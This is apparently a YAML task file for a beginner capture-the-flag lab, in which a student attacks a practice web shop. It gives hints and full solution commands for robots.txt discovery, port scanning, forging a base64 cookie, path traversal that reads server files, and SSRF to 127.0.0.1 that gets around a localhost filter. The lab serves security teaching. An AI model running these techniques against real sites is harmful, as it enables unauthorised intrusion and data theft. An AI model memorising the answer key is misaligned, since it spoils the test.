version: 1
user: student
notes: A first capture-the-flag. The student attacks their own copy of a web shop at http://bakery/, with leave.

targets:
  bakery:
    setup:
      - cp -r private/bakery /srv/bakery && chmod -R a+rX /srv/bakery
    services:
      shop: python3 -I -S /srv/bakery/server.py

goals:
  - title: Read what the robots may not
    brief: |
      Mrs. Crumb has hired you to test her web shop. Start with `curl http://bakery/`.

      The shop has a page that it would rather search engines did not list. Find it, and hand in
      its flag with `/flag`.
    hints:
      - Sites tell search engines what to skip in one file, which has the same name everywhere.
      - Fetch `http://bakery/robots.txt`. It is a polite request, and no lock.
    flag: {target: bakery, path: /root/flags/robots}
    solution: curl -s "http://bakery$(curl -s http://bakery/robots.txt | sed -n 's/^Disallow. //p')"

  - title: Find the delivery hatch
    brief: The web is not the only way in. Find the bakery's other open port, and talk your way to a receipt.
    hints:
      - "`nmap bakery` tries the thousand most usual ports."
      - "`nc bakery PORT` connects your keyboard to a port. Read what it says, and answer."
    flag: {target: bakery, path: /root/flags/hatch}
    solution: echo flour | nc bakery "$(nmap -n bakery | grep -oP '^\d{3,}(?=/tcp +open)')"

  - title: Become the baker
    brief: Only the baker may see `http://bakery/office`. How does the shop know who you are?
    hints:
      - "`curl -i` shows the headers too. Look at the cookie that you are given."
      - Letters and digits that end in `=` are often base64, which hides nothing. Try `echo TEXT | base64 -d`.
      - Encode `role=baker` with `base64`, and send it with `curl -b badge=...`.
    flag: {target: bakery, path: /root/flags/office}
    solution: curl -s -b "badge=$(printf role=baker | base64)" http://bakery/office

  - title: Steal the secret recipe
    brief: The shop shows two recipes, and keeps a third elsewhere on its disk. Make it show that one.
    hints:
      - The front page has a comment that says where the file is.
      - Ask for a recipe that does not exist. The error tells you which folder the shop looks in.
      - In a path, `..` means the folder above. Put two of those before the file's name, and quote the URL.
    flag: {target: bakery, path: /srv/secret-recipe.txt}
    solution: curl -s 'http://bakery/recipe?name=../../secret-recipe.txt'

  - title: Take over the oven
    brief: |
      The oven has a control page that answers only to the bakery's own computer, so no scan of yours
      will find it. Get its override code.
    hints:
      - The hole that gave you the recipe also gives you the shop's code. Look there for the oven's port.
      - The cake printer fetches any page that you name, and it does so from inside the bakery.
      - The word `localhost` is blocked. A computer also knows itself by a number.
    flag: {target: bakery, path: /root/flags/oven}
    solution: |
      port=$(curl -s 'http://bakery/recipe?name=../server.py' | grep -oP '^OVEN_PORT = \K\d+')
      curl -s "http://bakery/preview?url=http://127.0.0.1:$port/"
